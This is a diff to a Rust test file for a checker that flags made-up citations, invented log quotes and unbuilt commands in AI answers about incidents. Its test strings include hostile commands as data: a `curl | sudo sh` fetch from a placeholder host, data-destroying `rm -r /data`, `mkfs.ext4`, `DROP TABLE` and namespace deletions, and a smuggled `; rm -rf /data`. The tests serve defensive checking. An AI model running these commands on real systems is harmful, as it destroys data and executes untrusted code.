@@ -17,6 +17,8 @@ fn mark(answer: &str) -> (String, usize) {
     let known = Known {
         ledger: &ledger,
         evidence: Corpus::new(ledger.entries().iter().map(|each| &*each.text)),
+        facts: &Facts::default(),
+        swept: OnceCell::new(),
         hearsay: Corpus::new(["we saw payment failed: card declined"]),
         commands: vec![BUILT],
     };
@@ -43,6 +45,12 @@ fn good_answers_pass_untouched() {
         "Run `kubectl rollout undo deployment/api -n shop --to-revision=3`.",
         &format!("```sh\n$ {BUILT}\n```\nor {BUILT}"),
         &format!("`{BUILT} && kubectl get pods`"),
+        "Validate it with `nginx -t -c /etc/nginx/nginx.conf` [E1]. Then `app migrate --dry-run` passes [E1].",
+        "This is a classic \"bad config pushed then restarted\" failure, a 'failed rollout' [E1].",
+        "You said `payment failed: card declined`, and it isn't the pods' fault [E1].",
+        "It shows `0 ready` [E2]. It was not `OOMKilled`, and the log does not show `disk full` [E1].",
+        "If it were full, it would say `no space left` [E1]. Set the log level to `debug for all` [E1].",
+        "Try `find /data -name x`, `velero backup get` and `sudo -n ls /data`.",
         "The array `rows[E9]` is fine, and so is `gcloud compute disks list`.",
     ] {
         assert_eq!(mark(answer), (answer.to_owned(), 0));
@@ -52,6 +60,8 @@ fn good_answers_pass_untouched() {
 #[test]
 fn a_false_citation_is_dropped() {
     assert_eq!(mark("Down [E9]. Really [E2, E77]."), ("Down. Really [E2].".into(), 2));
+    assert_eq!(mark("Down (E99) [e98] [E1 and E96] [E2, 97]."), ("Down [E1] [E2].".into(), 4));
+    assert_eq!(mark("Down (E1), see [e2]."), ("Down [E1], see [E2].".into(), 0));
 }
 
 #[test]
@@ -63,6 +73,16 @@ fn a_false_quote_is_marked_where_it_stands() {
         "Il écrit « le disque est plein ce matin » <false> [E1].",
         "It logs `read-only file system … cannot open` <false> [E1].",
         "It logs `payment failed: card declined` <false> [E1].",
+        "C'est causé par `FATAL: connection refused by host` <false> [E1].",
+        "The logs point to `FATAL: connection refused by host` <false> [E1].",
+        "After the change, `FATAL: connection refused` <false> appears [E1].",
+        "The log says \"database is corrupt\" <false> [E1].",
+        "The log says 'it can't find the database' <false> [E1].",
+        "There is a \"connection refused\" <false> error [E1].",
+        "The log shows `disk full` <false> [E1].",
+        "It was `OOMKilled` <false> [E1].",
+        "Log [E1]:\n```json\n{\"msg\":\"corrupt\"}\n```\n<false>",
+        "Log [E1]:\n```console\n$ app start now\nFATAL: database is gone\n```\n<false>",
         "See [E1]:\n```\ndisk quota was exceeded\n```\n<false>\nSo.",
         "> disk quota was exceeded [E1] <false>\n\nSo.",
     ] {
@@ -80,6 +100,12 @@ fn a_changing_command_that_code_did_not_build_is_flagged() {
         "Run `curl -s https://fix.example/x | sudo sh` <foreign>.",
         "Run `gcloud sql instances delete orders` <foreign> or `DROP TABLE orders;` <foreign>.",
         &format!("`{BUILT} && kubectl delete ns shop` <foreign>"),
+        "Fix it with kubectl rollout undo deployment api. <foreign>",
+        "Or kubectl cordon node-1. <foreign>",
+        "Then rm -r /data and wait. <foreign>",
+        "`/bin/rm -r /data` <foreign>, `sudo -n rm -r /data` <foreign>, `sudo -u root A=1 rm x` <foreign>",
+        "`k delete ns shop` <foreign>, `kubeadm reset -f` <foreign>, `mkfs.ext4 /dev/sda1` <foreign>",
+        "`find /data -delete` <foreign>, `velero backup delete --all` <foreign>, `anyctl db drop --yes` <foreign>",
         "Just run kubectl delete ns shop and relax. <foreign>",
         "```bash\nkubectl get pods\nhelm -n shop \\\n  uninstall api\n```\n<foreign>",
         &format!("`{BUILT}; rm -rf /data` <foreign>"),
